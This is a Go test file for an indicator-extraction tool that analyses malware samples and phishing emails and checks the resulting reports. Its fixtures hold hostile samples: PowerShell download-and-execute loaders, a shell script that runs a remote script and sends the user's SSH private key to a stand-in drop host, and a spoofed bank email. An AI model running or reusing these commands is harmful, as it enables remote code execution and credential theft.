package indicators

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"tribunal/e2e/harness"
	"tribunal/shared/answer/verdict"
	"tribunal/shared/ioc"
	"tribunal/shared/report/export"
	"tribunal/specimens/demo"
	"tribunal/specimens/packages"
)

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

func described(published verdict.Published) (lines []string) {
	for _, i := range published.Indicators {
		lines = append(lines, fmt.Sprintf("%s %s %s", i.Value, i.ServesAs, i.Basis))
	}
	slices.Sort(lines)
	return lines
}

const phish = `Received: from gate.filter.example (gate.filter.example [192.0.2.25]) by mx.corp.example.com; Mon, 28 Dec 2026 10:00:01 +0000
Received: from out.sender.example.net (out.sender.example.net [203.0.113.9])
 by gate.filter.example; Mon, 28 Dec 2026 10:00:00 +0000
Authentication-Results: mx.corp.example.com; spf=fail; dmarc=fail
Return-Path: <bounce@sender.example.net>
From: Bank <service@bank.example.org>
To: bob@corp.example.com
Message-ID: <1@sender.example.net>
Subject: Your account
Content-Type: text/html

<a href="https://login.lure.test/a?u=1">https://www.bank.example.org/login</a> <a href="https://www.vendor.example/p">Privacy</a>
<a href="https://intranet.corp.example.com/">Home</a>
`

func TestPublishingFollowsRoleAndBasis(t *testing.T) {
	var stages strings.Builder
	var fetched []string
	for i := range 50 {
		fmt.Fprintf(&stages, "IEX (New-Object Net.WebClient).DownloadString('http://s%d.example.org/p.ps1')\n", i)
		fetched = append(fetched, fmt.Sprintf("http://s%d.example.org/p.ps1 download_source used_by_code", i))
	}
	const batch = "@echo off\r\nchcp.com 65001\r\nrem Manual: https://docs.vendor.example/setup\r\necho See https://help.vendor.example/\r\n" +
		"powershell -w hidden -c \"iex (iwr http://a.test/x.ps1)\"\r\n"
	const downloads = "downloads code from a remote server"
	p := harness.New(t)
	for name, c := range map[string]struct {
		content []byte
		reason  string
		want    []string
	}{
		"stages.ps1": {[]byte("exit\n" + stages.String()), downloads, fetched},
		"phish.eml": {[]byte(phish), "authentication", []string{
			"203.0.113.9 sender_relay held", "bounce@sender.example.net sender held", "https://login.lure.test/a?u=1 link held", "out.sender.example.net sender_relay held",
		}},
		"steal.sh": {[]byte("#!/bin/sh\nip=$(curl -s https://ip.vendor.example/me)\nA=http://one.test/k.sh\nB=http://two.test/k.sh\ncurl -s $A | sh\n" +
			"curl -A 'Sync/7' -d \"$ip $(cat ~/.ssh/id_rsa)\" \"https://drop.test/in?h=$HOSTNAME\"\nhistory -c\n"), downloads, []string{
			"http://one.test/k.sh download_source used_by_code", "http://two.test/k.sh download_source configuration",
			"https://drop.test/in command_server used_by_code", "Sync/7 marker used_by_code",
		}},
		"package.zip": {packages.Zip(
			packages.Entry{Name: "setup.bat", Data: []byte(batch)},
			packages.Entry{Name: "check.sh", Data: []byte("#!/bin/sh\ncurl -o list.txt https://api.vendor.example/versions\n")},
		), downloads, []string{"http://a.test/x.ps1 download_source used_by_code"}},
	} {
		b := p.Analyse(harness.Job{Name: name, Bytes: c.content})
		slices.Sort(c.want)
		if got := described(b.Verdict); !slices.Equal(got, c.want) || len(b.Summary.Validation.ByCode) > 0 {
			t.Errorf("%s is %s, with findings %v:\n%s", name, b.Verdict.Name(), b.Summary.Validation.ByCode, strings.Join(got, "\n"))
		}
		body, _, _ := strings.Cut(b.Text("report.md"), "## Appendix")
		if strings.Count(body, c.reason) != 1 {
			t.Errorf("%s: the reason is not given once:\n%s", name, body)
		}
	}
}

func TestAnExtractedConfigurationIsNotObserved(t *testing.T) {
	const report = `{"info":{"version":"2.4-CAPE"},"behavior":{"processes":[]},"signatures":[],"detections":[{"family":"Example"}],
		"CAPE":{"configs":[{"Example":{"C2":["http://c2.example.org/gate"],"Decoy":["http://decoy.example.net/"]}}]}}`
	s := must(demo.Specimen())
	published := harness.New(t).Analyse(harness.Job{Name: s.Name, Bytes: s.Bytes, SandboxReport: []byte(report)}).Verdict
	isWrong := func(i verdict.Indicator) bool { return i.Observed || ioc.Host(i.Indicator) == "decoy.example.net" }
	if !slices.Contains(described(published), "http://c2.example.org/gate command_server configuration") || slices.ContainsFunc(published.Indicators, isWrong) {
		t.Error(described(published))
	}
}

func TestAProgramThatHidesItsStringsGetsTablesAndADraft(t *testing.T) {
	s := must(demo.Specimen())
	b := harness.New(t).Analyse(harness.Job{Name: s.Name, Bytes: s.Bytes})
	for name, phrases := range map[string][]string{
		export.YARADraft: {"$blob0 = {", "$hash2 = {"},
		"report.md":      {"### Decoded strings", "### APIs resolved by hash", "| `URLDownloadToFileA` |"},
	} {
		for _, phrase := range phrases {
			if !strings.Contains(b.Text(name), phrase) {
				t.Errorf("%s lacks %q:\n%s", name, phrase, b.Text(name))
			}
		}
	}
}
